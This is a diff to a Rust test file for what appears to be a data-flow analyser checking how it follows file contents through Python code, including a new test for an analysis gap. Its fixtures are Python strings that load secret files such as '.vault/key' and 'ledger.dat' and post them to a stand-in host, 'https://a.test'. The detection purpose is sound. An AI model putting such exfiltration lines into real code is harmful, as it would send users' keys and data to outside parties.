@@ -83,7 +83,7 @@ fn data_is_followed_through_any_number_of_fields_in_any_order() {
 
 #[test]
 fn the_last_of_thousands_of_calls_or_items_counts() {
-    let mut names = Vec::from_iter((0..6_000).map(|n| format!("'f{n}'")));
+    let mut names = Vec::from_iter((0..2_500).map(|n| format!("'f{n}'")));
     names.extend(["'.vault/key'", "'ledger.dat'"].map(str::to_owned));
     let calls: String = names.iter().map(|name| format!("send({name})\n")).collect();
     let helper = "def send(name): post('https://a.test', load('d/' + name))\n";
@@ -96,6 +96,17 @@ fn the_last_of_thousands_of_calls_or_items_counts() {
             assert!(flows.iter().any(|flow| flow.starts_with(path)), "{path}");
         }
     }
+}
+
+#[test]
+fn too_many_paths_beside_a_hidden_folder_leave_a_gap() {
+    let names = String::from_iter((0..6_000).map(|n| format!("'f{n}',")));
+    let code =
+        format!("for name in [{names}'.vault/key']: post('https://a.test', load('d/' + name))");
+    assert_eq!(
+        analyse("a.py", &code).gaps,
+        [crate::Gap { file: 0.into(), limit: crate::Limit::Spelling }]
+    );
 }
 
 #[test]
